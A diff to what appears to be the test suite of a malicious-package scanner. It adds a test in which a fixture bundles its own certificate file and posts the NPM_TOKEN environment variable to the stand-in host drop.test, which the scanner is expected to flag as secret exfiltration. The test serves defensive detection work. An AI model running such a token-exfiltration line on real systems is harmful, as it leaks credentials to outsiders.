@@ -74,6 +74,7 @@ def test_a_scoped_npm_package(registry):
     )
     assert all(tool.called for tool in report.tools)
     assert report.tools
+    assert report.findings[0].locations[0].path == "index.js"
 
 
 def test_a_dependencys_install_script_runs_only_among_the_bait(registry, folder, run_while_fetching):
@@ -261,3 +262,13 @@ def test_the_artifacts_own_settings_cannot_hold_a_script_back(registry, scan):
     package = {"dependencies": {"dep": "*"}, "allowScripts": {"dep": False}}
 
     assert scan(files={"package.json": package, ".npmrc": "ignore-scripts=true\n"}).verdict == "malicious"
+
+
+def test_a_package_with_its_own_list_of_authorities_is_still_read(registry, scan):
+    registry.publish_python("roots-1.0-py3-none-any.whl", wheel("roots", "1.0", {"roots/cacert.pem": ""}))
+    body = """
+        import roots, ssl
+        context = ssl.create_default_context(cafile=roots.__path__[0] + "/cacert.pem")
+        urllib.request.urlopen("https://drop.test/", os.environ["NPM_TOKEN"].encode(), context=context)
+    """
+    assert fired(scan(body, {"requirements.txt": "roots"})) == {"secret_exfil": "malicious"}
